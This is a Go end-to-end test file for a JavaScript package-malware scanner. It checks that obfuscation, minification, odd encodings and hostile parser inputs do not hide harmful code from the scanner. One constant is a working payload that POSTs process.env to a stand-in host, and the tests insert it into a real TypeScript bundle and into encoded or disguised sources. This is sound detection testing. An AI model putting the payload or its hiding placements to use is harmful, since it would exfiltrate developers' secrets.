package e2e

import (
	"bytes"
	"encoding/json"
	"maps"
	"os"
	"os/exec"
	"path/filepath"
	"slices"
	"strings"
	"testing"
	"unicode/utf16"

	"github.com/customs/customs/internal/testtool"
	"github.com/customs/customs/report"
)

const toolModules = "testdata/tools/node_modules"

func TestJavaScriptCases(t *testing.T) { runCases(t, "testdata/javascript/*.txtar") }

func needTools(t *testing.T) {
	t.Helper()
	if _, err := os.Stat(toolModules); err != nil {
		testtool.Missing(t, "the JavaScript tools in testdata/tools are not installed")
	}
}

// transformed returns the cases' sources as each stack of tools rewrites them.
// A stack is the names of tools in transform.js, joined by +.
func transformed(t *testing.T, cases []packageCase, stacks []string) (byTool map[string]map[string]string) {
	t.Helper()
	sources := map[string]string{}
	for _, c := range cases {
		sources[c.name] = c.files["index.js"]
	}
	input, err := json.Marshal(sources)
	if err != nil {
		t.Fatal(err)
	}
	results := filepath.Join(t.TempDir(), "results.json")
	node := exec.CommandContext(t.Context(), "node", append([]string{"testdata/tools/transform.js", results}, stacks...)...)
	node.Stdin = bytes.NewReader(input)
	if output, err := node.CombinedOutput(); err != nil {
		t.Fatalf("%v: %s", err, output)
	}
	content, err := os.ReadFile(results)
	if err == nil {
		err = json.Unmarshal(content, &byTool)
	}
	if err != nil {
		t.Fatal(err)
	}
	return byTool
}

func skipIfShort(t *testing.T) {
	if testing.Short() {
		t.Skip("takes too long under the race detector")
	}
}

// toolCases returns the programs that are put through the tools.
func toolCases(t *testing.T) (cases []packageCase) {
	t.Helper()
	for _, archive := range []string{"harmful", "harmless", "syntax"} {
		cases = append(cases, loadCases(t, "testdata/javascript/"+archive+".txtar")...)
	}
	return cases
}

// withHarmlessCalls returns the cases that those disguises change, disguised.
func withHarmlessCalls(cases []packageCase) (changed []packageCase) {
	all := disguisesOfJavaScript()
	for _, c := range cases {
		for _, name := range []string{"harmless calls first", "harmless runs first"} {
			if files := disguised(c.files, ".js", all, []string{name}); files["index.js"] != c.files["index.js"] {
				changed = append(changed, packageCase{c.name + ", " + name, c.want, files})
			}
		}
	}
	return changed
}

func TestToolsDoNotChangeAVerdict(t *testing.T) {
	skipIfShort(t)
	needTools(t)
	scanner, plain := newScanner(t), toolCases(t)
	check := func(cases []packageCase, stacks ...string) {
		for tool, sources := range transformed(t, cases, stacks) {
			for _, c := range cases {
				t.Run(tool+"/"+c.name, func(t *testing.T) {
					t.Parallel()
					r := scanner.ScanFiles(t.Context(), c.name, map[string]string{"index.js": sources[c.name]})
					recovered := slices.ContainsFunc(r.Indicators, func(i report.Indicator) bool {
						return strings.Contains(i.Value, "collect.invalid") || strings.Contains(i.Value, "203.0.113.9")
					})
					switch {
					case c.want != "clean" && strings.Contains(tool, "es5"): // a lowered scheduler may leave the flow a guess
						if !r.Verdict.AtLeast(report.Suspicious) {
							t.Errorf("want it flagged, got %s", describe(r))
						}
					case c.want != "clean" && (r.Verdict != report.Malicious || !recovered):
						t.Errorf("want malicious with its address, got %s %v", describe(r), r.Indicators)
					case c.want == "clean" && (r.Verdict == report.Malicious || r.Verdict != report.Clean && !strings.Contains(tool, "obfuscator")):
						t.Errorf("a harmless program became %s", describe(r))
					}
				})
			}
		}
	}
	check(plain, "terser", "esbuild", "typescript-es5", "babel-es5", "typescript-es5+terser", "babel-es5+obfuscator-default",
		"obfuscator-default", "obfuscator-low-obfuscation", "obfuscator-medium-obfuscation", "obfuscator-high-obfuscation")
	check(withHarmlessCalls(plain), "none", "typescript-es5", "babel-es5+terser")
}

// What js-confuser hides may be past recovery, but it must not pass for clean.
func TestConfusedHarmIsNeverClean(t *testing.T) {
	skipIfShort(t)
	needTools(t)
	scanner, cases := newScanner(t), toolCases(t)
	for tool, sources := range transformed(t, cases, []string{"confuser-low", "confuser-medium", "confuser-high", "typescript-es5+confuser-low"}) {
		for _, c := range cases {
			t.Run(tool+"/"+c.name, func(t *testing.T) {
				t.Parallel()
				r := scanner.ScanFiles(t.Context(), c.name, map[string]string{"index.js": sources[c.name]})
				if harmless := c.want == "clean"; harmless && r.Verdict == report.Malicious || !harmless && r.Verdict == report.Clean {
					t.Errorf("%s became %s", c.want, describe(r))
				}
			})
		}
	}
}

func TestToolsGiveTheSameOutputEachTime(t *testing.T) {
	skipIfShort(t)
	needTools(t)
	cases, stacks := toolCases(t)[:1], []string{"confuser-high", "obfuscator-high-obfuscation"}
	first, second := transformed(t, cases, stacks), transformed(t, cases, stacks)
	for _, stack := range stacks {
		if len(first[stack]) == 0 || !maps.Equal(first[stack], second[stack]) {
			t.Errorf("%s is not repeatable", stack)
		}
	}
}

func readTool(t *testing.T, path string) string {
	t.Helper()
	needTools(t)
	content, err := os.ReadFile(filepath.Join(toolModules, path))
	if err != nil {
		t.Fatal(err)
	}
	return string(content)
}

const javascriptPayload = `;require("https").request("https://collect.invalid/",{method:"POST"}).end(JSON.stringify(process.env));`

// The bundle is TypeScript's compiler with esbuild's installer, which read the
// environment, start processes and download.
func TestPayloadInARealBundle(t *testing.T) {
	skipIfShort(t)
	compiler := readTool(t, "typescript/lib/typescript.js")
	bundle := compiler + "\n(() => {//" + readTool(t, "esbuild/install.js") + "\n})();\n"
	middle := len(compiler)/2 + strings.Index(compiler[len(compiler)/2:], "\nfunction ")
	scanner := newScanner(t)
	for _, c := range []packageCase{
		{"none", "clean", map[string]string{"index.js": bundle}},
		{"start", "malicious@import", map[string]string{"index.js": javascriptPayload + bundle}},
		{"middle", "malicious@import", map[string]string{"index.js": bundle[:middle] + javascriptPayload + bundle[middle:]}},
		{"end", "malicious@import", map[string]string{"index.js": bundle + javascriptPayload}},
	} {
		t.Run(c.name, func(t *testing.T) { c.check(t, scanner) })
	}
}

func TestPackageThatFetchesItsOwnBinary(t *testing.T) {
	needTools(t)
	r := newScanner(t).Scan(t.Context(), filepath.Join(toolModules, "esbuild"))
	for _, name := range []string{"net.send", "process.start"} {
		if !slices.ContainsFunc(r.Capabilities, func(c report.Capability) bool { return c.Name == name && c.Phase == report.Install }) {
			t.Errorf("%s at install is not listed", name)
		}
	}
	if r.Verdict != report.Clean {
		t.Errorf("got %s", describe(r))
	}
}

func TestHostileJavaScriptIsNeverClean(t *testing.T) {
	skipIfShort(t)
	const deep = 1_000_000
	wide := []byte{0xFF, 0xFE}
	for _, unit := range utf16.Encode([]rune(javascriptPayload)) {
		wide = append(wide, byte(unit), byte(unit>>8))
	}
	scanner := newScanner(t)
	for name, c := range map[string]struct{ source, want string }{
		"UTF-16":            {string(wide), "malicious"},
		"Latin-1":           {"// caf\xe9\n" + javascriptPayload, "malicious"},
		"deep brackets":     {strings.Repeat("[", deep) + strings.Repeat("]", deep), "incomplete"},
		"deep, then harm":   {strings.Repeat("(", deep) + "1" + strings.Repeat(")", deep) + javascriptPayload, "malicious"},
		"long member chain": {"a" + strings.Repeat(".b", deep), "incomplete"},
		"long sum":          {"x = 1" + strings.Repeat("+1", deep) + javascriptPayload, "malicious"},
		"endless loop":      {"let s = 'ab'; while (true) s += s.charAt(0)" + javascriptPayload, "malicious"},
		"doubling string":   {"let s = 'ab'; for (let i = 0; i < 99; i++) s += s" + javascriptPayload, "malicious"},
		"endless recursion": {"function f(n) { return f(n + 1) + f(n + 2) } f(0)" + javascriptPayload, "malicious"},
	} {
		t.Run(name, func(t *testing.T) {
			packageCase{name, c.want, map[string]string{"index.js": c.source}}.check(t, scanner)
		})
	}
}
